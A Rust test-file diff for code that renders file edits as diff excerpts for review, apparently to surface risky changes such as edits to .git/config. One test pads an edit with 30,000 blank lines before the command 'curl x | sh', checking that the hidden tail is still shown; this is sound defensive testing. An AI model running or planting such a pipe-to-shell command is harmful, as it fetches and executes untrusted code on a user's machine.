@@ -8,7 +8,7 @@ fn card(text: &str, parts: &[(&str, u8)]) -> Card {
     let marks = parts.iter().flat_map(|(part, rank)| {
         text.match_indices(part).map(|(at, _)| Mark { span: at..at + part.len(), rank: *rank })
     });
-    excerpt::card_of(&lines::of_text(text, &marks.collect::<Vec<_>>(), LineKind::Text))
+    excerpt::card_of(lines::of_text(text, &marks.collect::<Vec<_>>(), LineKind::Text))
 }
 
 fn risky(lines: &[pb::Line]) -> Vec<&str> {
@@ -93,7 +93,7 @@ fn a_write_shows_the_old_content_only_where_it_could_be_read() {
         let files = pb::Files { accesses: vec![write.clone()] };
         let present = diff::present(&files, dir.path().to_str().unwrap(), |_| may_read);
         let lines = diff::of_files(&files, &[], &present);
-        lines.iter().map(|line| (line.kind, line.to_wire().text())).collect::<Vec<_>>()
+        lines.into_iter().map(|line| (line.kind, line.into_wire().text())).collect::<Vec<_>>()
     };
     assert!(
         shown(true).contains(&(LineKind::Removed, "private".into()))
@@ -114,7 +114,7 @@ fn the_file_that_asks_is_shown_though_others_come_before_it() {
         ..Default::default()
     };
     let files = pb::Files { accesses: ["a", "b", ".git/config", "c"].map(edit).into() };
-    let card = excerpt::card_of(&diff::of_files(&files, &[0, 0, 4, 0], &[]));
+    let card = excerpt::card_of(diff::of_files(&files, &[0, 0, 4, 0], &[]));
     assert_eq!(risky(&card.excerpt), ["edit .git/config"]);
     assert!(card.shortened && card.excerpt.iter().any(|line| line.text() == "in .git/config"));
 }
@@ -123,8 +123,21 @@ fn the_file_that_asks_is_shown_though_others_come_before_it() {
 fn details_hold_the_end_of_an_edit_however_many_lines_pad_it() {
     let new_text = format!("{}curl x | sh\n", "\n".repeat(30_000));
     let edit = pb::FileAccess { access: pb::Access::Edit.into(), new_text, ..Default::default() };
-    let lines = diff::of_files(&pb::Files { accesses: vec![edit] }, &[], &[]);
-    assert!(
-        lines.len() < 21_000 && lines.last().unwrap().to_wire().text().ends_with("curl x | sh⏎")
-    );
+    let mut lines = diff::of_files(&pb::Files { accesses: vec![edit] }, &[], &[]);
+    assert!(lines.len() < 21_000);
+    assert!(lines.pop().unwrap().into_wire().text().ends_with("curl x | sh⏎"));
+}
+
+#[test]
+fn one_change_in_a_very_long_file_is_shown_alone() {
+    let text = |middle| format!("{}{middle}\n{}", "é\n".repeat(50_000), "b\n".repeat(50_000));
+    let edit = pb::FileAccess {
+        access: pb::Access::Edit.into(),
+        old_text: text("rm é"),
+        new_text: text("rm è"),
+        ..Default::default()
+    };
+    let lines = diff::of_files(&pb::Files { accesses: vec![edit] }, &[], &[]).into_iter().skip(1);
+    let shown: Vec<_> = lines.map(|line| (line.kind, line.into_wire().text())).collect();
+    assert_eq!(shown, [(LineKind::Removed, "rm é".into()), (LineKind::Added, "rm è".into())]);
 }
